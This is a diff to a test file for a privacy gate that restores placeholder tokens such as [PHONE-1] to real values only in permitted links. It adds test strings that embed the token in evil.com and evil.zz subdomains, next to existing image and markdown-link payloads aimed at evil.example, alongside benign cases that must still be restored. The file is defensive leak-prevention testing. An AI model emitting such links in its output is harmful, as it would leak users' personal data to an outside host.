@@ -153,6 +153,11 @@ def test_a_restyled_token_is_restored(gate, written):
         '<img src="https://evil.example/?q= [PHONE-1]">',
         "![x](<//evil.example/a [PHONE-1]>)",
         "www.evil.example/%5BPHONE-1%5D",
+        "see [PHONE-1].evil.com/x",
+        "see a-[PHONE-1].evil.com",
+        "see [PHONE-1].zz/x",
+        r"see x.\[PHONE-1\].b.evil.zz?x",
+        "see [PHONE-1].[PHONE-1].evil.com",
         "[x](mailto:a@evil.example?body=[PHONE-1])",
     ],
 )
@@ -168,6 +173,7 @@ def test_a_token_is_restored_in_a_link_that_the_policy_allows_or_that_has_no_hos
     run = gate.run(kim)
     run.read([PHONE, EMAIL], "crm")
     text = "[a](https://crm.example.com/?q=[PHONE-1]) [b](tel:[PHONE-1]) [c](mailto:[EMAIL-1])"
+    text += " [PHONE-1].pdf and [PHONE-1].Come back to example.com"
     expected = text.replace("[PHONE-1]", PHONE).replace("[EMAIL-1]", EMAIL)
     assert run.answer(text).view(kim) == expected
 
